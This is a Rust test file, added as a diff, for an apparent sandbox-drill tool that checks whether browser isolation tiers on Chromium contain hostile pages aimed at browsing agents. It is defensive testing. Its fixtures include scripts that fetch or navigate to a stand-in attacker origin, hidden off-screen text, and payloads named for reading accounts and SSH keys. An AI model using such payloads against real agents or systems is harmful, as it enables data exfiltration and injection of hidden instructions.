@@ -1,0 +1,258 @@
+//! The browser tiers, on real Chromium.
+
+use std::collections::BTreeSet;
+use std::fs;
+use std::io::{BufRead, BufReader, Write};
+use std::net::TcpListener;
+use std::process::Stdio;
+
+use serde_json::Value;
+
+use crate::processes::{descendants, living, read};
+use crate::support::{CHROMIUM, Ran, Site, Turn, drill, has_cgroup, has_chromium, only};
+
+const PAGES: &str = "browser benign/page-*";
+const FLAGS: &str = "--headless --disable-gpu --user-data-dir=/tmp/profile --disable-background-networking";
+
+fn page(id: &str, success: &str, body: &str) -> String {
+    let kind = if id.starts_with("benign/") { "benign".into() } else { format!("hostile\nsuccess: {success}") };
+    format!("id: {id}\nkind: {kind}\npurpose: A test's own.\nfix: None.\n{body}\n")
+}
+
+fn in_tier<'a>(results: &'a [Value], tier: &'a str, verdict: &'a str) -> impl Iterator<Item = &'a Value> {
+    results.iter().filter(move |result| result["tier"] == tier && result["verdict"] == verdict)
+}
+
+#[test]
+fn rbi_holds_and_each_weaker_tier_lets_more_through() {
+    if !has_chromium() || !has_cgroup() {
+        return;
+    }
+    let site = Site::new();
+    let drill = site.drill(&format!("--tier rbi --tier browser-profile --tier browser-shared {}", only(PAGES)));
+    let count = |tier, verdict| in_tier(drill.results(), tier, verdict).count();
+    let unexpected = |result: &&Value| match result["verdict"].as_str().unwrap() {
+        "escaped" | "exposed" => result["tier"] == "rbi",
+        "skipped" => !result["cause"].as_str().unwrap().starts_with("this host has"),
+        verdict => !["blocked", "passed"].contains(&verdict),
+    };
+    assert_eq!(drill.results().iter().find(unexpected), None, "{}", drill.ran.stdout);
+    assert!(count("rbi", "blocked") >= 50 && count("rbi", "passed") >= 15, "{}", drill.ran.stdout);
+    let escapes =
+        |tier| in_tier(drill.results(), tier, "escaped").map(|it| it["payload"].to_string()).collect::<BTreeSet<_>>();
+    let (profile, shared) = (escapes("browser-profile"), escapes("browser-shared"));
+    assert!(
+        profile.len() >= 20 && shared.len() > profile.len() && shared.is_superset(&profile),
+        "{}",
+        drill.ran.stdout
+    );
+    for result in drill.results().iter().filter(|result| result["verdict"] == "escaped") {
+        let path = result["screenshot"].as_str().unwrap_or_else(|| panic!("no screenshot: {result:#}"));
+        assert!(fs::read(site.path("run").join(path)).unwrap().starts_with(b"\x89PNG"));
+    }
+    for tier in drill.record["tiers"].as_array().unwrap() {
+        assert!(
+            tier["memory"].as_u64().unwrap() > 20 << 20 && tier["startup_ms"]["n"].as_u64().unwrap() >= 50,
+            "{tier:#}"
+        );
+    }
+    let cause = |id: &str| &in_tier(drill.results(), "rbi", "blocked").find(|it| it["payload"] == id).unwrap()["cause"];
+    assert_eq!(cause("browser/fetch"), "proxy: network.allow refused attacker.test:80");
+    assert_eq!(cause("browser/hidden-off-screen"), "browser: view cut text that a person could not see");
+}
+
+#[test]
+fn pages_and_processes_are_each_skipped_in_the_others_tiers() {
+    if has_chromium() {
+        let both = only("browser/fetch fs-read/ssh-key");
+        drill(&format!("--tier jail {both}")).expect("browser/fetch", "skipped").expect("fs-read/ssh-key", "blocked");
+        drill(&format!("--tier rbi {both}")).expect("browser/fetch", "blocked").expect("fs-read/ssh-key", "skipped");
+    }
+}
+
+#[test]
+fn each_hole_in_rbi_shows() {
+    if !has_chromium() {
+        return;
+    }
+    let site = Site::new();
+    site.write("wide.yaml", "network: { allow: ['attacker.test:80'] }");
+    let ids = ["browser/fetch", "browser/hidden-off-screen", "browser/read-account"];
+    for (hole, verdicts) in [
+        ("policy: wide.yaml", ["escaped", "blocked", "blocked"]),
+        ("browser: { view: accessible }", ["blocked", "exposed", "blocked"]),
+        ("browser: { shared: true }", ["blocked", "blocked", "escaped"]),
+        ("browser: { ahead: true }", ["blocked"; 3]),
+    ] {
+        site.write("sandrill.yaml", format!("tiers:\n  own: {{ base: rbi, {hole} }}\n"));
+        let drill = site.drill(&only(&ids.join(" ")));
+        ids.iter().zip(verdicts).for_each(|(id, verdict)| _ = drill.expect(id, verdict));
+    }
+}
+
+#[test]
+fn an_allowlist_that_checks_only_the_agents_navigation_is_escaped_by_the_page() {
+    if !has_chromium() {
+        return;
+    }
+    let site = Site::new();
+    let guard = site.write("guard", include_str!("fixtures/navigation_guard.py"));
+    let led = "page: { html: Hello, actions: [attempt, open: '{{attacker-web.origin}}/{{mark}}'] }";
+    let own = "page:\n  html: <script>attempt(() => { location = '{{attacker-web.origin}}/{{mark}}' })</script>";
+    site.write("own/led.yaml", page("browser/led", "{ arrived: attacker-web }", led));
+    site.write("own/own.yaml", page("browser/own", "{ arrived: attacker-web }", own));
+    let chosen = format!("--corpus own {}", only("browser/led browser/own"));
+    let faulty =
+        site.drill(&format!("{chosen} --cdp pipe -- {} {CHROMIUM} {FLAGS} --remote-debugging-pipe", guard.display()));
+    faulty.expect("browser/led", "blocked").expect("browser/own", "escaped");
+    site.drill(&format!("{chosen} --tier rbi")).expect_only(&["blocked"]);
+}
+
+#[test]
+fn a_users_own_browser_is_found_by_its_port_or_by_what_it_prints() {
+    if !has_chromium() {
+        return;
+    }
+    let chosen = only("browser/fetch benign/page-allowed-frame");
+    for (place, port) in [("printed", 0), ("9222", 9222)] {
+        let drill = drill(&format!("{chosen} --cdp {place} -- {CHROMIUM} {FLAGS} --remote-debugging-port={port}"));
+        drill.expect("browser/fetch", "escaped").expect("benign/page-allowed-frame", "passed");
+        assert!(drill.record["tiers"][0]["version"].as_str().unwrap().contains("Chrome/"));
+    }
+    let bare =
+        format!("--only 'browser/setting-*' --cdp pipe -- {CHROMIUM} {FLAGS} --remote-debugging-pipe --no-sandbox");
+    drill(&bare).expect("browser/setting-no-sandbox", "exposed");
+}
+
+#[test]
+fn a_browser_that_does_not_start_blocks_nothing_and_says_why() {
+    for place in ["pipe", "printed", "9222"].into_iter().filter(|_| has_chromium()) {
+        let drill = drill(&format!("--only browser/fetch --cdp {place} -- sh -c 'echo no display >&2; exit 7'"));
+        assert_eq!(drill.expect_only(&["inconclusive"]).ran.status, 3);
+        assert_eq!(drill.record["tiers"][0]["failure"], "the browser did not start: exit 7: no display");
+    }
+    let ran = Site::new().run("drill --cdp http://x -- true");
+    assert!(ran.status == 2 && ran.stderr.contains("`pipe`, `printed`, or a port"), "{}", ran.stderr);
+}
+
+#[test]
+fn a_page_that_crashes_or_hangs_costs_one_result() {
+    if !has_chromium() {
+        return;
+    }
+    let site = Site::new();
+    // Each is over in the control before it goes wrong there too.
+    let fetch = "fetch('{{attacker-web.origin}}', { mode: 'no-cors' })";
+    let hang = format!("page:\n  html: |\n    <script>attempt(() => {fetch}.finally(() => {{ for (;;); }}))</script>");
+    let crash =
+        format!("page:\n  html: |\n    <script>attempt(() => {fetch})</script>\n  actions: [open: 'chrome://crash']");
+    site.write("own/hang.yaml", page("browser/a-hang", "{ arrived: attacker-web }", &hang));
+    site.write("own/crash.yaml", page("browser/a-crash", "{ arrived: attacker-web }", &crash));
+    site.write("quick.yaml", "limits: { wall_time: 8s }");
+    let drill =
+        site.drill(&format!("--tier rbi --policy quick.yaml --corpus own {}", only("browser/a-* browser/fetch")));
+    drill
+        .expect("browser/fetch", "blocked")
+        .expect("browser/a-hang", "inconclusive")
+        .expect("browser/a-crash", "inconclusive");
+    let cause = |id| drill.result(id)["cause"].as_str().unwrap();
+    assert!(cause("browser/a-crash").contains("the page crashed"), "{}", drill.ran.stdout);
+    assert!(cause("browser/a-hang").contains("time limit"), "{}", drill.ran.stdout);
+    assert_eq!(drill.record["complete"], true);
+}
+
+#[test]
+fn each_profile_is_gone_before_the_next_task_and_no_process_is_left() {
+    if !has_chromium() {
+        return;
+    }
+    let (site, _turn) = (Site::new(), Turn::take());
+    site.write("own/three.yaml", page("benign/three", "", &format!("calls: [{}]", "page: { html: Hello },".repeat(3))));
+    let mut command = site.command("drill --out run --tier browser-profile --corpus own --only benign/three");
+    let mut child = command.stdout(Stdio::null()).stderr(Stdio::null()).spawn().unwrap();
+    let (mut processes, mut profiles) = (BTreeSet::new(), BTreeSet::new());
+    while child.try_wait().unwrap().is_none() {
+        for process in descendants(child.id()) {
+            let names = fs::read_dir(format!("/proc/{}/root/tmp", process.0)).into_iter().flatten().flatten();
+            let is_arena = read(process.0, "mountinfo").contains("arena:/ ");
+            let own: Vec<_> = names
+                .map(|entry| entry.file_name())
+                .filter(|name| is_arena && name.as_encoded_bytes().starts_with(b"browser-"))
+                .collect();
+            assert!(own.len() <= 1, "{own:?}");
+            profiles.extend(own);
+            processes.insert(process);
+        }
+        std::thread::sleep(std::time::Duration::from_millis(20));
+    }
+    assert!(child.wait().unwrap().success() && profiles.len() >= 4, "{profiles:?}");
+    assert!(processes.iter().all(|(pid, start)| living(*pid).is_none_or(|(_, now)| now != *start)));
+}
+
+#[test]
+fn under_run_a_page_is_in_chromiums_own_sandbox_and_has_no_cdp_port_to_reach() {
+    if !has_chromium() {
+        return;
+    }
+    let (site, _turn) = (Site::new(), Turn::take());
+    let server = TcpListener::bind("127.0.0.1:0").unwrap();
+    let address = server.local_addr().unwrap();
+    site.write("p.yaml", format!("network: {{ allow: '{address}' }}\nlimits: {{ wall_time: 60s }}"));
+    let mut command = site.command(&format!("run --tier rbi --policy p.yaml -- http://{address}/"));
+    let child = command.stdout(Stdio::piped()).stderr(Stdio::piped()).spawn().unwrap();
+    let (mut client, _) = server.accept().unwrap();
+    BufReader::new(&client).lines().map_while(Result::ok).find(String::is_empty);
+    let processes = descendants(child.id());
+    let with =
+        |flag: &str| processes.iter().map(|(pid, _)| *pid).find(|pid| read(*pid, "cmdline").contains(flag)).unwrap();
+    let (browser, renderer) = (with("--proxy-server"), with("--type=renderer"));
+    let namespace = |pid: u32, kind: &str| fs::read_link(format!("/proc/{pid}/ns/{kind}")).unwrap();
+    for kind in ["user", "pid", "net"] {
+        let all = BTreeSet::from([std::process::id(), browser, renderer].map(|pid| namespace(pid, kind)));
+        assert_eq!(all.len(), 3, "{kind}");
+    }
+    let filters =
+        |pid| read(pid, "status").lines().find_map(|line| line.strip_prefix("Seccomp_filters:\t")?.parse::<u32>().ok());
+    assert!(filters(renderer) > filters(browser) && filters(browser) > filters(std::process::id()));
+    let sockets = read(browser, "net/tcp") + &read(browser, "net/tcp6");
+    let rows = sockets.lines().map(|line| line.split_whitespace().collect::<Vec<_>>());
+    assert_eq!(
+        Vec::from_iter(rows.filter(|row| row[3] == "0A").map(|row| row[1])),
+        ["0100007F:EE98"],
+        "only the proxy listens"
+    );
+    let html = "<title>T</title><h1>Hello \x1b[2J</h1><p style='opacity:0'>Psst</p><a href=/next>Next</a>";
+    write!(client, "HTTP/1.1 200 OK\r\nContent-Type: text/html\r\nContent-Length: {}\r\n\r\n{html}", html.len())
+        .unwrap();
+    drop((client, server));
+    let ran = Ran::from(child.wait_with_output().unwrap());
+    assert!(
+        ran.stdout.contains("- link \"Next\" [e1]") && ran.stdout.contains("left out"),
+        "{}{}",
+        ran.stdout,
+        ran.stderr
+    );
+    assert!(ran.status == 0 && !ran.stdout.contains("Psst") && !ran.stdout.contains('\x1b'), "{}", ran.stdout);
+    assert!(processes.iter().all(|(pid, start)| living(*pid).is_none_or(|(_, now)| now != *start)));
+    assert_eq!(site.run("run --tier browser-shared -- about:blank").status, 2);
+}
+
+#[test]
+fn a_page_that_is_not_inert_or_cannot_be_judged_is_refused() {
+    let site = Site::new();
+    for (body, expected) in [
+        (
+            "page: { html: '<script>attempt(() => fetch(\"https://example.com\"))</script>' }",
+            "`example.com` is a real host",
+        ),
+        ("page: { html: x, actions: [attempt, open: 'http://10.0.0.1'] }", "literal address"),
+        ("page: { html: Hello }", "about to try"),
+        ("page: { html: 'attempt({{hidden.tag}})' }", "`tags`"),
+        ("page: { html: x, actions: [attempt], obey: [read] }", "would never run"),
+        ("calls: [page: { html: x, actions: [attempt] }, steps: [read: /x]]", "different tiers"),
+    ] {
+        site.write("own/a.yaml", page("browser/a", "{ arrived: attacker-web }", body));
+        let ran = site.run("list --corpus own");
+        assert!(ran.status == 2 && ran.stderr.contains(expected) && ran.stderr.contains("a.yaml:"), "{}", ran.stderr);
+    }
+}
